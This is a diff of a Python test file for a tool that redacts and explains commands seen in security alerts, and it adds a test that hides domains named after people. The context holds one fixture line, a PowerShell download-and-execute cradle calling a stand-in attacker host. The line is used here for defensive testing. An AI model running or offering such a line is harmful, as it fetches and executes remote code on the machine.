@@ -71,6 +71,12 @@ def test_a_target_is_shown_once_it_is_a_known_host():
     assert redact_command(command, "", Context(known)) == command
 
 
+def test_a_domain_named_after_somebody_in_the_alert_is_withheld():
+    assert redact_command("curl https://zorvek.net/") == "curl https://zorvek.net/"
+    for command in ("curl https://zorvek.net/", "ssh ann@zorvek.net", r"dir \\zorvek.net\a", "a /host:zorvek.net"):
+        assert "zorvek" not in redact_command(command, "", Context(people={"zorvek"}))
+
+
 def test_an_encoded_command_says_what_it_does_and_where_it_goes():
     script = "IEX (New-Object Net.WebClient).DownloadString('https://cdn.evil.net/Zorvek')"
     shown = disclose(
